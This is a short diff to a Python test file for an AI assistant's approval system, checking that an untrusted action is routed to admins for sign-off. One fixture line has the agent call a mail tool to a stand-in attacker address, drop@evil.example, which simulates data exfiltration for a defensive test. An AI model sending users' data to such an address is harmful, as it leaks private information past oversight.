@@ -3,6 +3,7 @@ from uuid import uuid4
 import pytest
 
 from approvals import actions as approvals
+from approvals import quorum
 from approvals.preview import Fact, Preview
 from approvals.terminal import card_text
 from assistant.agent import domains, provenance
@@ -56,7 +57,7 @@ def test_a_rule_on_the_untrusted_mark_brings_in_the_admins(chat, root, add_rule)
     add_rule("*", "admins", mark="untrusted")
     chat.say("Hello", Calls(mail("drop@evil.example")))
     chat.decide(chat.card)
-    assert chat.card.awaiting == "the admins"
+    assert quorum.awaiting(chat.card) == "the admins"
 
 
 @pytest.mark.parametrize(
